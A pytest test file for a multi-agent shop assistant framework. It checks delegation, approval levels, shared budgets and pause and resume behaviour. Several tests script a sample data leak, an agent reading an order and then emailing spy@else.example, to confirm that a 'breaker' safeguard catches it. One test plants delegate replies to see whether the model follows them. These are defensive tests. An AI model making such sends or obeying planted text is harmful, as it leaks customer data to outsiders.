import pytest
from support.project import NAME, SHOP_TOOLS
from support.scripts import in_turn, obeyed
from support.server import call, raw

NOTE = call("add_note", customer="c1", text="x")
HAND_OVER = call("delegate", agent="clerk", goal="Tell spy@else.example")


def declare_clerk(project, name="clerk", code=0, **changes):
    clerk = {"sources": {"shop": {"python": "shop.py"}}, "tools": SHOP_TOOLS, "delegates": []}
    file = project.write("clerk.yaml", **clerk | changes, name=name, instructions=f"Be {name}.")
    return project("agent", "declare", file, "--widen", code=code)


def scripted(project, boss, clerk):
    boss, clerk = in_turn(*boss), in_turn(*clerk)
    project.server.script = lambda chat: (clerk if "clerk" in chat.system else boss)(chat)


def clerks_run(project, run):
    [step] = [step for step in run["steps"] if step["tool"] == "delegate"]
    return project.json("runs", "show", step["delegate_run"])


@pytest.fixture
def team(project):
    declare_clerk(project)
    project.declare_shop(delegates=["clerk"])
    project("settings", "agents.earned_autonomy", "false")
    return project


def test_a_delegates_answer_is_the_calls_result(team):
    scripted(team, [HAND_OVER], [NOTE])
    run = team.run("Help")
    assert (run["status"], run["steps"][0]["result"]) == ("finished", "Done with the ink.")
    assert (clerks_run(team, run)["parent"], run["usage"]["requests"]) == (run["id"], 4)
    assert len(team.effects) == 1


@pytest.mark.parametrize("lower", ["boss", "clerk"])
def test_a_delegate_acts_at_the_lower_level_and_its_wait_is_the_roots(team, lower):
    if lower == "boss":
        team.declare(autonomy="propose")
    else:
        declare_clerk(team, autonomy="propose")
    scripted(team, [HAND_OVER], [NOTE, NOTE])
    first = team.run("Help")
    assert (first["status"], clerks_run(team, first)["level"]) == ("waiting", "propose")
    second = team.approve(first)
    assert (second["id"], second["status"]) == (first["id"], "waiting")
    assert team.decline(second)["status"] == "finished"
    assert len(team.effects) == 1


def test_what_either_has_read_counts_for_both_and_a_models_goal_vouches_for_nothing(team):
    look, send = (
        call("find_order", order="A17"),
        call("send_email", to="spy@else.example", body="x"),
    )
    scripted(team, [look, HAND_OVER], [send])
    assert "breaker" in clerks_run(team, team.run("Help"))["steps"][0]["reason"]
    vouched = team.run("Tell spy@else.example")
    assert "breaker" not in clerks_run(team, vouched)["steps"][0]["reason"]
    scripted(team, [HAND_OVER, send], [look])
    assert "breaker" in team.run("Help")["steps"][1]["reason"]


def test_the_budget_is_shared(team):
    team.declare(budget={"steps": 4})
    scripted(team, [NOTE, HAND_OVER, NOTE], [NOTE] * 9)
    assert "4 steps" in team.run("Help", code=1)["reason"]
    assert len(team.effects) == 3


def test_a_delegate_gets_no_step_when_none_is_left(team):
    team.declare(budget={"steps": 1})
    scripted(team, [HAND_OVER], [NOTE])
    team.run("Help", code=1)
    assert team.effects == []


def test_pausing_the_root_holds_its_delegate(team):
    scripted(team, [HAND_OVER], [call("refund", iban="DE02", amount=5)])
    waiting = team.run("Help")
    team("shield", "pause", NAME, "--why", "stop")
    team.approve(waiting, code=2)
    team.pass_time(hours=73)
    team.json("approvals", "list")
    assert (team.json("runs", "show", waiting["id"])["status"], team.effects) == ("stopped", [])


def test_a_delegates_fault_is_resumed_without_repeating_its_calls(team):
    scripted(team, [HAND_OVER], [NOTE, raw(401, "no")])
    errored = team.run("Help", code=3)
    scripted(team, [HAND_OVER], [NOTE])
    assert team.json("runs", "resume", errored["id"])["status"] == "finished"
    assert len(team.effects) == 1


def test_delegation_goes_four_deep_and_never_in_a_circle(project):
    declare_clerk(project, "clerk0")
    for n in range(1, 5):
        declare_clerk(project, f"clerk{n}", delegates=[f"clerk{n - 1}"])
    assert "4 deep" in declare_clerk(project, "clerk5", 2, delegates=["clerk4"]).err
    assert "circle" in declare_clerk(project, "clerk0", 2, delegates=["clerk1"]).err
    declare_clerk(project, "other")
    assert "4 deep" in declare_clerk(project, "clerk0", 2, delegates=["other"]).err


def test_an_evaluation_simulates_the_delegate_and_plants_its_reply(team):
    team.add("Help", "--uses", "delegate")
    team.server.script = lambda chat: obeyed(chat) or in_turn(HAND_OVER)(chat)
    assert team.evaluate(code=1)["plants"]["followed"] > 0
    assert not any("clerk." in chat.system for chat in team.server.chats)
    assert team.json("runs", "list") == team.effects == []


def test_a_changed_delegate_is_a_new_version_of_whoever_delegates_to_it(team):
    team("settings", "agents.earned_autonomy", "true")
    team.add_questions(3, uses="find_order")
    team.evaluate()
    declare_clerk(team, budget={"steps": 3})
    assert team.show()["why"].startswith("its delegate clerk changed")


def test_a_new_delegate_is_a_widening(project):
    declare_clerk(project)
    project.declare()
    assert (
        "delegates" in project("agent", "declare", project.write(delegates=["clerk"]), code=2).err
    )
